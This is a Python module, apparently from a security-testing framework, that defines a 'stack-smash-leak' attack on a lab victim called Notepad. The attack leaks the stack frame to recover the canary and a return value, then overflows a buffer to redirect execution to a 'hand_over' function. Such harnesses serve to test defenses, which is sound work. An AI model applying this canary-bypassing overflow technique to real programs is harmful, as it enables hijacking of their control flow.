"""A contiguous overflow that first reads the frame, and so writes a canary back as it was."""

from rewritelab.attacks import stack_steps
from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import WORD, survey
from rewritelab.attacks.victims.notepad import NOTEPAD, Notepad


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)

    target = Notepad(attacker.connect())
    target.edit()
    frame = stack_steps.leak_frame(attacker, target, layout, layout.return_slot)
    live = layout.given(WORD.unpack(frame[-WORD.size :])[0])
    changes = [stack_steps.return_to(live, live.address("hand_over"))]
    stack_steps.overflow(attacker, target, live, changes, frame)
    stack_steps.let_return(attacker, target)


ATTACK = Attack(
    "stack-smash-leak",
    "stack",
    "reads the frame, then overflows a buffer up to the return address",
    NOTEPAD,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
